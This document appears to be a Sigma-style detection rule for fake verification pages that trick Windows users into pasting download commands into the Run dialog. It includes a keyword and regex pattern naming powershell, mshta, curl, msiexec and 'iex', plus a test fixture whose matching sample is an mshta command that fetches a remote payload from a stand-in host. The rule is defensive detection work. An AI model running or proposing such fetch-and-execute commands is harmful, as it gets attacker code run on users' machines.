title: Download command pasted into the Run dialog
id: a53c2cca-eb03-41de-b88a-37a3b5d79742
status: experimental
description: Fake verification pages talk the user into pasting a command, which Explorer remembers.
author: Probative
tags:
  - attack.initial-access
  - attack.execution
  - attack.t1566
  - attack.t1204
logsource:
  product: windows
  category: registry_set
detection:
  selection:
    TargetObject|contains: '\Explorer\RunMRU\'
    Details|contains:
      - powershell
      - mshta
      - curl
      - msiexec
    Details|re|i: 'https?:|\s-e(nc\w*)?\s|\biex\b'
  condition: selection
falsepositives:
  - An administrator using a one-line installer
level: medium
narrative: The Run dialog's history recorded {Details}.
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 13
      EventType: SetValue
      TargetObject: 'HKU\S-1-5-21-11-22-33-1104\SOFTWARE\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a'
      Details: 'mshta https://a.example/v\1'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 13
      EventType: SetValue
      TargetObject: 'HKU\S-1-5-21-11-22-33-1104\SOFTWARE\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a'
      Details: 'powershell\1'
